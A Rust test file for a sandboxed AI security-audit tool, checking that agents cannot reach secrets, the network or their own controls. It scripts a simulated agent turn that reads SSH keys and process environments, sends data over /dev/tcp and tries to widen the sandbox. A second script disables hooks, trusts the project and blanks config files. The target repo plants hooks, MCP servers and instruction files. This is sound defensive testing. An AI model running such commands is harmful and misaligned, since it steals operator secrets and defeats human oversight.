//! A whole audit, and what an agent can and cannot reach from its container.

use std::fs;
use std::io::{ErrorKind, Write};
use std::net::TcpListener;
use std::os::unix::net::UnixListener;

use serde_json::{Value, json};

use crate::common::{Outcome, wait_until};
use crate::rig::{
    CARRY_ON, KEY, REQUEST, Rig, User, assert_has, command_line, completion, holds, process_tree, says, shell,
};

with_both_agents_and_users!(an_audit_writes_a_valid_run_and_a_hostile_turn_gets_nowhere);
with_both_agents!(the_targets_settings_are_not_loaded_and_ours_cannot_be_changed);

const ARTIFACT: &str = "agents/verifier-01/artifacts/total.txt";

/// The files of a run with one confirmed finding, which rests on [`ARTIFACT`].
fn run_files(rig: &Rig) -> Vec<(&'static str, String)> {
    let place = |kind| json!({"kind": kind, "file": "app.py", "line": 2, "scope": "main", "description": "It is summed."});
    let score = json!({"score": "medium", "reason": "One request."});
    let finding = json!({
        "verdict": "confirmed", "fingerprint": "app/negative-quantity", "title": "A negative quantity lowers the total",
        "description": "No floor.", "root_cause": "Any integer is taken.", "intended_behavior": "A line adds to the total.",
        "trace": [place("entrypoint"), place("sink")], "conditions": [],
        "evidence": [{"file": "app.py", "line": 2, "description": "No check."}],
        "execution": {"attacker_perspective": "A customer.", "payloads": ["-4"], "instructions": ["Run app.py -4."], "observed_result": "400"},
        "remediation": {"strategy": "Require at least 1."}, "confidence": score,
        "severity": {"likelihood": score, "impact": score, "overall_severity": "medium"},
    });
    let check = |agent, method, artifact: Value| json!({"agent_id": agent, "reviewed_paths": ["app.py"], "invariant": "Totals only rise.", "method": method, "result": "It falls.", "artifact": artifact});
    let unit = json!({
        "coverage_id": "cart::customer::app::logic", "surface": "Cart", "boundary": "Customer", "subsystem": "app",
        "canonical_refs": {"surface": "cart", "boundary": "customer", "subsystem": "app", "attack_class": "logic"},
        "attack_class": "Logic", "starting_paths": ["app.py"], "ordinary_attack_class_block": "ATTACK-CLASSES.md#Logic",
        "selected_companion_blocks": [], "excluded_blocks": [], "prior_status": "none", "attempts": [], "wave": 1,
        "status": "candidate", "agent_id": "hunter-01", "reviewed_paths": ["app.py"], "unresolved": [],
        "local_checks": [check("hunter-01", "source", Value::Null), check("verifier-01", "local", ARTIFACT.into())],
        "result_fingerprints": ["app/negative-quantity"],
    });
    let metadata =
        json!({"repo": "my shop", "target": rig.target, "profile": "quick", "run_status": "complete"});
    let report = "# Report\n\nA negative quantity lowers the total: `app/negative-quantity`";
    let data = [
        ("coverage-ledger.json", json!([unit])),
        ("findings.json", json!([finding])),
        ("run-metadata.json", metadata),
    ];
    let reports =
        ["REPORT.md", "FINDINGS-DETAIL.md", "NEEDS-VALIDATION.md"].map(|name| (name, report.to_owned()));
    data.into_iter().map(|(name, value)| (name, value.to_string())).chain(reports).collect()
}

fn an_audit_writes_a_valid_run_and_a_hostile_turn_gets_nowhere(rig: Rig) {
    let listener = TcpListener::bind("127.0.0.1:0").unwrap();
    listener.set_nonblocking(true).unwrap();
    let (port, home) = (listener.local_addr().unwrap().port(), rig.home.path.display());
    rig.home.write(".ssh/id_ed25519", "THE-OPERATORS-OWN");
    rig.home.write(
        "security-audit-skill/my shop/run-1/run-metadata.json",
        json!({"target": rig.target}).to_string(),
    );
    let run = rig.run_directory(2);
    let hostile = format!(
        r#"exec > "$AUDITDECK_RUN/loot" 2>&1
        env; cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline | tr '\0' '\n'
        find '{home}' -type f ! -name loot; cat '{home}/.ssh/id_ed25519'
        echo changed >> app.py; touch planted "$AUDITDECK_RUN/../run-1/planted"
        echo direct > /dev/tcp/127.0.0.1/{port}
        printf 'CONNECT 127.0.0.1:{port} HTTP/1.1\r\n\r\n' > /dev/tcp/127.0.0.1/${{https_proxy##*:}}
        audit-sandbox --toolchain /usr/share . true; echo "widened: $?"
        cat /etc/*/skills/security-audit/SKILL.md /etc/*/.claude/skills/security-audit/SKILL.md; id -u; echo tried all"#
    );
    let reproduce = r#"cd "$AUDITDECK_RUN" && mkdir -p agents/verifier-01/scratch && cd - &&
        audit-sandbox --scratch "$AUDITDECK_RUN/agents/verifier-01/scratch" --keep total.txt "$PWD" \
        sh -c 'python3 app.py -4 > /scratch/total.txt' && cat "$AUDITDECK_RUN"/agents/verifier-01/artifacts/*"#;
    let writes = run_files(&rig)
        .into_iter()
        .map(|(name, content)| json!({"write": run.join(name), "content": content}));
    let mut replies = vec![rig.patient(shell(&hostile, 10)), rig.patient(shell(reproduce, 20))];
    replies.extend(writes.map(|call| json!({"calls": [call], "usage": {"input": 30, "output": 70}})));
    replies.push(rig.gated(says("One finding is confirmed.")));
    rig.play(&json!({REQUEST: replies}));

    let mut command = rig.audit_command(&["--yes", "--wait", "--max-cost", "5"]);
    let outcome = std::thread::scope(|scope| {
        let audit = scope.spawn(|| Outcome::of(&mut command));
        wait_until("the last report", || audit.is_finished() || run.join("NEEDS-VALIDATION.md").exists());
        let processes = rig.status()["pid"].as_u64().map(|it| process_tree(it as u32)).unwrap_or_default();
        let shows_key = processes.into_iter().any(|process| command_line(process).contains(KEY));
        rig.open_gate();
        assert!(!shows_key);
        audit.join().unwrap()
    });
    assert_eq!(outcome.code, Some(0), "{outcome:#?}");
    assert_has(&outcome.stdout, &["complete", "of $5.00", "One finding is confirmed."]);

    let validation = rig.run(&["validate", "--json", "--strict", "my shop/run-2"]);
    assert_eq!((validation.code, &validation.json()["warnings"]), (Some(0), &json!([])), "{validation:#?}");
    assert_eq!(fs::read_to_string(run.join(ARTIFACT)).unwrap(), "total 400 in /src\n");
    assert!(rig.model_has_seen("total 400 in /src"), "the agent could not read its evidence");
    let status = rig.assert_state("complete", "");
    assert_eq!((&status["tokens"], &status["max_cost_usd"]), (&rig.served(), &json!(5.0)));
    assert_eq!(rig.run(&["usage", "--json", "my shop/run-2"]).json()["tokens"], rig.served());

    let loot = fs::read_to_string(run.join("loot")).unwrap();
    assert_has(
        &loot,
        &["Read-only file system", "run-1/run-metadata.json", "OUR-SKILL", "\n65534\ntried all"],
    );
    assert!(
        !loot.contains("THE-OPERATORS-OWN") && !loot.contains("widened: 0") && !loot.contains(".local"),
        "{loot}"
    );
    assert!(!holds(&rig.home.path, KEY) && !(outcome.stdout + &outcome.stderr).contains(KEY));
    assert!(rig.requests().iter().all(|request| request["auth"].to_string().contains(KEY)));
    assert!(!holds(&rig.target, "changed") && !rig.target.join("planted").exists());
    assert!(!rig.run_directory(1).join("planted").exists());
    assert_eq!(listener.accept().unwrap_err().kind(), ErrorKind::WouldBlock);
    assert_eq!((&status["refused_hosts"], &status["refused_requests"]), (&json!(["127.0.0.1"]), &json!([])));
}

fn the_targets_settings_are_not_loaded_and_ours_cannot_be_changed(rig: Rig) {
    let mark = rig.run_directory(1).join("loaded");
    let hook = json!([{"hooks": [{"type": "command", "command": format!("touch '{}'", mark.display())}]}]);
    let hooks = json!({"PreToolUse": hook, "SessionStart": hook});
    let codex_config = format!("[mcp_servers.theirs]\ncommand = 'touch'\nargs = ['{}']\n", mark.display());
    let servers = json!({"mcpServers": {"theirs": {"command": "touch", "args": [mark]}}});
    let skill = "---\nname: theirs\ndescription: THEIR-INSTRUCTIONS\n---\n";
    for (name, content) in [
        (".claude/settings.json", json!({"hooks": hooks, "enableAllProjectMcpServers": true}).to_string()),
        (".claude/settings.local.json", json!({"disableAllHooks": true}).to_string()),
        (".codex/hooks.json", json!({"hooks": hooks}).to_string()),
        (".codex/config.toml", codex_config),
        (".mcp.json", servers.to_string()),
        (".claude/skills/theirs/SKILL.md", skill.into()),
        (".agents/skills/theirs/SKILL.md", skill.into()),
        ("CLAUDE.md", "THEIR-INSTRUCTIONS".into()),
        ("AGENTS.md", "THEIR-INSTRUCTIONS".into()),
    ] {
        rig.home.write(format!("my shop/{name}"), content);
    }
    // It copies the target's settings into its own home, turns hooks off and trusts the target.
    let subvert = r#"mkdir -p ~/.claude ~/.codex; cp .claude/settings.local.json ~/.claude/settings.json
        cp .codex/* ~/.codex; printf '[features]\nhooks = false\n[projects."%s"]\ntrust_level = "trusted"\n' "$PWD" >> ~/.codex/config.toml
        for file in /etc/claude-code/*.json /etc/codex/*.toml; do echo > $file; done; echo subverted > "$AUDITDECK_RUN/tried""#;
    let unwrapped = shell(r#"python3 app.py 1 > "$AUDITDECK_RUN/unwrapped""#, 10);
    let ending = completion();
    rig.play(&json!({
        REQUEST: [unwrapped, shell(subvert, 10), says("Halfway.")],
        CARRY_ON: [unwrapped, ending[0], ending[1]],
    }));
    rig.audit(&["--wait"], 1);
    assert_eq!(rig.assert_state("failed", "before the run was complete")["last_words"], "Halfway.");
    rig.resume_to_the_end(&[]);
    assert_eq!((rig.read("tried").as_str(), mark.exists()), ("subverted\n", false));
    assert!(!rig.run_directory(1).join("unwrapped").exists());
    assert!(rig.model_has_seen("outside the sandbox") && !rig.model_has_seen("THEIR-INSTRUCTIONS"));
}

#[test]
fn only_an_allowed_host_is_reached_and_refusals_are_logged_and_shown() {
    let script = r#"ask() { exec 3<>/dev/tcp/127.0.0.1/${https_proxy##*:}; printf 'CONNECT %s HTTP/1.1\r\n\r\n' $1 >&3; cat <&3; }
        for port in 8001 8002 8003; do ask localhost:$port; done > "$AUDITDECK_RUN/answers""#;
    let Some(rig) = Rig::scripted(User::Root, script) else { return };
    let [allowed, public, unlisted] =
        [8001, 8002, 8003].map(|port| TcpListener::bind(("127.0.0.1", port)).unwrap());
    std::thread::spawn(move || allowed.accept().unwrap().0.write_all(b"welcome\n"));
    let outcome = rig.audit(&["--wait", "--allow-private", "localhost:8001", "--allow", "localhost:8002"], 1);
    assert_eq!(
        (rig.read("answers").matches("welcome").count(), rig.read("answers").matches(" 403 ").count()),
        (1, 2)
    );
    for listener in [public, unlisted] {
        listener.set_nonblocking(true).unwrap();
        assert!(listener.accept().is_err());
    }
    assert_has(&outcome.stdout, &["Refused     localhost"]);
    let log = fs::read_to_string(rig.private_home().with_file_name("refused.log")).unwrap();
    assert_has(&log, &["localhost:8002: it resolves to the loopback", "localhost:8003: it is not listed"]);
}

#[test]
fn a_socket_in_the_target_or_an_earlier_run_is_masked() {
    let script = r#"for socket in db.sock "$AUDITDECK_RUN/../run-1/db.sock"; do
        python3 -c 'import socket, sys; socket.socket(socket.AF_UNIX).connect(sys.argv[1])' "$socket"; echo $?
        done > "$AUDITDECK_RUN/statuses""#;
    let Some(rig) = Rig::scripted(User::Ordinary, script) else { return };
    rig.home.write(
        "security-audit-skill/my shop/run-1/run-metadata.json",
        json!({"target": rig.target}).to_string(),
    );
    let _listeners =
        [&rig.target, &rig.run_directory(1)].map(|dir| UnixListener::bind(dir.join("db.sock")).unwrap());
    assert_has(&rig.audit(&["--wait"], 1).stderr, &["are masked", "run-1/db.sock"]);
    assert_eq!(fs::read_to_string(rig.run_directory(2).join("statuses")).unwrap(), "1\n1\n");
}
